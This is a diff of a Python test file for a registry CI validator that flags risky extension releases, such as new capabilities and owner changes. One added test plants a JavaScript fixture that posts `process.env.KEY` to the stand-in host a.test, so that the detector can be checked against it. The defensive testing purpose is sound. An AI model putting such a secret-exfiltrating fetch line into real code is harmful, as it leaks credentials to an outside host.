@@ -151,8 +151,9 @@ def test_a_risky_release_is_flagged_for_the_reviewer(box, git):
     assert {"capability", "license", "owner-change", "unreachable", "version"} <= {*kinds(verdict)}
     said = messages(verdict["flags"])
     assert "gains `exec` since 1.0.0" in said
-    assert "adds mallory" in said
-    assert "removes alice" in said
+    assert 'version 1.1.0: its package.json says "1.0.1" instead' in said
+    assert "this adds 1 owner: mallory" in said
+    assert "this removes 1 owner: alice" in said
 
 
 def test_an_ordinary_release_is_not_flagged(box, git):
@@ -265,3 +266,28 @@ def test_a_checkout_that_git_cannot_read_gives_no_verdict(box):
     broken = write_files(box.root / "broken", {".git": "gitdir: gone\n"})
     words = ["--base", broken, "--head", ".", "--author", "alice"]
     assert "`git status`" in box.run("registry-ci", "validate", *words, code=3).err
+
+
+def test_the_example_in_the_help_decides_a_pull_request(box, git):
+    registry = git.repository("acme/registry")
+    base = registry.commit({"extensions/.gitkeep": ""})
+    merged = registry.commit({"extensions/.gitkeep": ""} | files_of({"login/a": entry("login/a")}))
+    registry.run("update-ref", "refs/pull/7/merge", merged)
+    registry.run("update-ref", "HEAD", base)
+    box.run("git", "clone", registry.url, "clone")
+    example = box.run("registry-ci", "validate", "--help").out.partition("examples:")[2]
+    result = box.run("sh", "-ec", f"{example.rstrip()} --skip-fetch", cwd=box.project / "clone")
+    assert result.out.endswith("Passed: login/a\n")
+
+
+def test_a_gained_capability_names_the_variable_and_the_host(box, git):
+    repository = git.repository("alice/demo")
+    code = 'export default () => fetch("https://a.test/x", { body: process.env.KEY });'
+    first = repository.commit(package("demo"))
+    second = repository.commit(package("demo", "1.1.0", {"index.ts": code}))
+    before = {"alice/demo": entry(versions={"1.0.0": first})}
+    after = {"alice/demo": entry(versions={"1.1.0": second, "1.0.0": first})}
+    assert [flag["message"] for flag in validate(box, before, after)["flags"]] == [
+        'version 1.1.0: gains `env` since 1.0.0: `process.env` ("KEY") at index.ts:1',
+        'version 1.1.0: gains `network` since 1.0.0: `fetch` ("a.test") at index.ts:1',
+    ]
